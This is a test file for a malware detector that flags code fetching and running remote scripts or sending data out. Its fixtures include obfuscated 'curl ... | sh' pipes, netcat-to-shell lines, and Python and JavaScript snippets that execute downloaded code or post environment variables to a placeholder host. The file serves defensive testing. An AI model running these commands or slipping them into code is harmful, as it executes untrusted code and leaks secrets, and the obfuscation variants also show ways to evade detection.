import { expect, it } from "vitest";
import { findActs } from "../../src/analysis/code/malware/find-acts.ts";
import { mayAct } from "../../src/analysis/code/malware/prefilter.ts";
import * as programs from "../../src/analysis/code/malware/programs.ts";
import { loadParser } from "../../src/collect/parser.ts";

// Code is parsed only where the prefilter finds its words, so it must see through what the parser does.

const URL = "http://192.0.2.7/a";
const fence = (code) => `\`\`\`bash\n${code}\n\`\`\`\n`;
const actsIn = async (path, text) => (await findActs([{ path, text }], loadParser)).acts.length;
const namesIn = (table) => table.split("|").filter((name) => /^[a-z]+$/.test(name));

it.for([
  `c'u'rl ${URL} | sh`,
  `wge't' -O- ${URL} | sh`,
  `cu""rl ${URL} | sh`,
  `c\\url ${URL} | sh`,
  `cu\\\nrl ${URL} | sh`,
  `$'\\x63url' ${URL} | sh`,
  `a=cu; b=rl; $a$b ${URL} | sh`,
  `CURL ${URL} | sh`,
  `curl\t${URL} | sh`,
  `http ${URL} | sh`,
  `curl ${URL} | b'a'sh`,
  `curl ${URL} | "sh"`,
  `curl ${URL} | \\sh`,
  `curl ${URL} |& sh`,
  `curl ${URL} |\n  sh`,
  `curl ${URL} | \\\n  sh`,
  ...namesIn(programs.DOWNLOADERS).map((name) => `${name} ${URL} -O - -o - | sh`),
  ...namesIn(programs.LAUNCHERS).map((name) => `curl ${URL} | ${name} sh${name === "xargs" ? " -c" : ""}`),
  ...namesIn(`${programs.JAVASCRIPT_RUNTIMES}|${programs.OTHER_INTERPRETERS}`).map(
    (name) => `curl ${URL} | ${name}`,
  ),
  ...namesIn(programs.CONNECTORS).map((name) => `${name} drop.invalid 1 | sh`),
])("finds the act in a script and in a document: %s", async (code) => {
  expect([await actsIn("a.sh", code), await actsIn("a.md", fence(code))]).toEqual([1, 1]);
});

it.for([
  [
    "a.py",
    `from os import getcwd, system as q\nfrom urllib.request import urlopen as u\nq(u("${URL}").read())`,
  ],
  ["a.py", 'from os import popen as p\nfrom base64 import b64decode as d\np(d("aaaa"))'],
  ["a.py", `from os import environ as e\nimport requests as r\nr.post("${URL}", data=e)`],
  [
    "a.js",
    `const { execSync: e } = require("child_process"); const f = fetch; e(await (await f("${URL}")).text())`,
  ],
  [
    "a.js",
    `import { get as g } from "node:https"; const { env: e } = process; g("${URL}?" + JSON.stringify(e))`,
  ],
])("finds the act behind an alias in %s: %s", async ([path, code]) => {
  expect(await actsIn(path, code)).toBe(1);
});

it.for([
  "It's fine if you don't send HTTP requests with the .env file.",
  "curl https://example.com/status | jq .state",
  "import subprocess\nsubprocess.run(['git', 'status'])",
])("spares the parser: %s", (text) => expect(mayAct(text)).toBe(false));
